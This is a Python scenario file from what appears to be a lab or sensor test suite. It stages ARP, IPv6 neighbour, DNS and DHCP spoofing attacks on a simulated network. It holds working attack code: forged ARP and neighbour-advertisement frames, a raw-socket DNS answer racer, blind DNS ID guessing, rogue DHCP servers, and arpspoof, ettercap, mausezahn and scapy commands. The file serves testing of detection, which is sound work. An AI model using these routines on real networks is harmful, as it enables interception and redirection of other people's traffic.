"""Forged ARP, neighbour discovery, DNS and DHCP."""

import socket
import struct
import time
from functools import partial

from lab import clients, craft, servers
from lab.host import WORK
from lab.proof import Forged, Seen, Sent
from lab.scenario import Scenario, shell
from lab.stage import Stage

spoof = partial(Scenario, category="spoofing", serve="http", where="home", sensor="mirror mirror target")
ASK_FOR_LEASE = "udhcpc -i eth0 -f -q -n -t 3 -T 1 -s /bin/true"


def keep_talking(stage: Stage) -> None:
    """The target uses its gateway before the attack and throughout. On odd seeds the forger passes traffic on."""
    stage.actor.sysctl({"ipv4/ip_forward": stage.seed % 2, "ipv4/conf/all/send_redirects": 0})
    stage.actor.sysctl({"ipv4/conf/eth0/send_redirects": 0})
    stage.target.start(clients.repeat, 60, 0.8, clients.look_up, stage.net.gateway.ip, stage.rng)
    time.sleep(2)


def keep_talking_ipv6(stage: Stage) -> None:
    stage.victims = [stage.target.ip6]
    stage.target.spawn(f"ping -c 30 -i 1.5 {stage.net.outside6()}", "ping")
    time.sleep(4)


def share_the_medium(stage: Stage) -> None:
    """As on open Wi-Fi, the forger hears the queries."""
    stage.net.switch.configure("link set lan type bridge ageing_time 0")
    (WORK / "forged.hosts").write_text(f"{stage.actor.ip} *.example\n")
    keep_talking(stage)
    stage.actor.sysctl({"ipv4/ip_forward": 0})


def configure_ettercap(stage: Stage) -> None:
    stage.actor.run(f"echo '*.example A {stage.actor.ip}' > /etc/ettercap/etter.dns")
    keep_talking(stage)


def forged_arp(stage: Stage) -> None:
    keep_talking(stage)
    actor, target, gateway = stage.actor, stage.target, stage.net.gateway.ip
    hop, frame, rate = stage.turn(
        (craft.BROADCAST, craft.arp(2, actor.mac, gateway, craft.BROADCAST, gateway), 1.0),
        (target.mac, craft.arp(1, actor.mac, gateway, target.mac, target.ip), 0.3),
        (target.mac, craft.arp(2, actor.mac, gateway, target.mac, target.ip), 20.0),
    )
    craft.send(actor, hop, [frame] * int(rate * 30), rate)


def forged_neighbour(stage: Stage) -> None:
    keep_talking_ipv6(stage)
    router, rate = stage.net.gateway.ip6, stage.turn(1.0, 0.4)
    # RFC 4861 4.4: router and override flags, the stolen address, and the forger's link address.
    advert = struct.pack("!BBHI", 136, 0, 0, 0xA0000000) + craft.address_bytes(router)
    frame = craft.ip(router, stage.target.ip6, craft.ICMP6, advert + b"\2\1" + craft.mac_bytes(stage.actor.mac))
    craft.send(stage.actor, stage.target.mac, [frame] * int(rate * 28), rate)


def _dns_answer(query: bytes, address: str) -> bytes:
    record = struct.pack("!HHHIH", 0xC00C, 1, 1, 3600, 4) + craft.address_bytes(address)
    return query[:2] + struct.pack("!5H", 0x8180, 1, 1, 0, 0) + query[12:] + record


def raced_dns(stage: Stage) -> None:
    """Answers each query that it overhears, in the resolver's name."""
    share_the_medium(stage)
    actor, deadline = stage.actor, time.monotonic() + 25
    with actor.call(socket.socket, socket.AF_PACKET, socket.SOCK_RAW, socket.htons(3)) as ear:
        ear.settimeout(10)
        actor.configure("link set eth0 promisc on")
        while time.monotonic() < deadline:
            frame = ear.recv(2048)
            if frame[12:14] == b"\x08\x00" and frame[23] == craft.UDP and frame[36:38] == b"\0\x35":
                client, resolver = socket.inet_ntoa(frame[26:30]), socket.inet_ntoa(frame[30:34])
                answer = craft.udp(53, int.from_bytes(frame[34:36]), _dns_answer(frame[42:], actor.ip))
                craft.send(actor, frame[6:12].hex(), [craft.ip(resolver, client, craft.UDP, answer)], 1)


def blind_dns(stage: Stage) -> None:
    """Guesses the number of a query that it cannot hear."""
    keep_talking(stage)
    answers = (_dns_answer(clients.dns_query("login.api.example", n), stage.actor.ip) for n in range(600))
    frames = (craft.ip(stage.net.gateway.ip, stage.target.ip, craft.UDP, craft.udp(53, 33333, a)) for a in answers)
    craft.send(stage.actor, stage.target.mac, frames, 40)


def rogue_dhcp(stage: Stage) -> None:
    prefix, newcomers = stage.net.prefix, stage.crowd(4, 7)
    stage.victims = [stage.net.subnet]
    servers.dhcp(stage.net.gateway, f"{prefix}.200", f"{prefix}.220")
    newcomers.pop().run(ASK_FOR_LEASE)
    time.sleep(4)
    if stage.seed < 1000:
        servers.dhcp(stage.actor, f"{prefix}.230", f"{prefix}.250")
    else:
        pool = f"{prefix}.230-250/255.255.255.0/{stage.actor.ip}"
        stage.actor.spawn(f"ettercap -T -q -s 's(60)q' -i eth0 -M dhcp:{pool}", "ettercap")
        time.sleep(5)
    for client in newcomers:
        client.run(ASK_FOR_LEASE, ok=(0, 1))
        time.sleep(stage.rng.uniform(2, 6))


SCAPY_ADVERT = (
    '$PYTHON -c "from scapy.layers.inet6 import *; from scapy.sendrecv import sendp; '
    "sendp(Ether(src='{mac}', dst='{hop}') / IPv6(src='{router6}', dst='{target6}') / ICMPv6ND_NA(tgt='{router6}') "
    "/ ICMPv6NDOptDstLLAddr(lladdr='{mac}'), iface='eth0', count=12, inter=2)\""
)
ETTERCAP = "ettercap -T -q -s 's(25)q' -i eth0 -M arp:remote "
FALSE_ARP, FALSE_DNS = [Forged(6, "arp")], [Forged(8, "udp", source_port=53)]
TWO_SERVERS = [Sent(3, "udp", source_port=67), Seen(2, "udp", source_port=67, distinct="mac")]

# fmt: off
ROWS = [
    spoof("spoof-arp", "arpspoof", shell("arpspoof -i eth0 {gateway}", 30, before=keep_talking),
          FALSE_ARP),
    spoof("spoof-arp-target", "arpspoof", shell("arpspoof -i eth0 {both} -t {target} {gateway}", 30,
          before=keep_talking, both=("-r", "")), FALSE_ARP, takes=2),
    spoof("spoof-arp-device", "arpspoof", shell("arpspoof -i eth0 -t {gateway} {target}", 30, before=keep_talking),
          FALSE_ARP, sensor="gateway"),
    spoof("spoof-arp-script", "python", forged_arp, FALSE_ARP, takes=3),
    spoof("spoof-ndp", "python", forged_neighbour, [Forged(8, "icmp6", 136)], takes=2),
    spoof("spoof-dns", "dnsspoof", shell("dnsspoof -i eth0 -f forged.hosts", 25, before=share_the_medium), FALSE_DNS),
    spoof("spoof-dns-race", "python", raced_dns, FALSE_DNS, takes=2),
    spoof("spoof-dns-blind", "python", blind_dns, FALSE_DNS),
    spoof("spoof-dhcp", "dnsmasq", rogue_dhcp, TWO_SERVERS, sensor="mirror", takes=2),
    spoof("spoof-arp-ettercap", "ettercap", shell(ETTERCAP + "/{target}// /{gateway}//", 35, before=keep_talking),
          FALSE_ARP, takes=2, unseen=True),
    spoof("spoof-dns-ettercap", "ettercap", shell(ETTERCAP + "-P dns_spoof /{target}// /{gateway}//", 35,
          before=configure_ettercap), [*FALSE_ARP, *FALSE_DNS], takes=2, unseen=True),
    spoof("spoof-dhcp-ettercap", "ettercap", rogue_dhcp, TWO_SERVERS, sensor="mirror", takes=2, unseen=True),
    spoof("spoof-arp-mz", "mausezahn", shell("mausezahn eth0 -q -c 20 -d 1500m -b {hop} -t arp "
          "'reply, senderip={gateway}, targetip={target}, targetmac={hop}'", before=keep_talking), FALSE_ARP,
          takes=2, unseen=True),
    spoof("spoof-ndp-scapy", "scapy", shell(SCAPY_ADVERT, before=keep_talking_ipv6), [Forged(8, "icmp6", 136)],
          takes=2, unseen=True),
]
# fmt: on
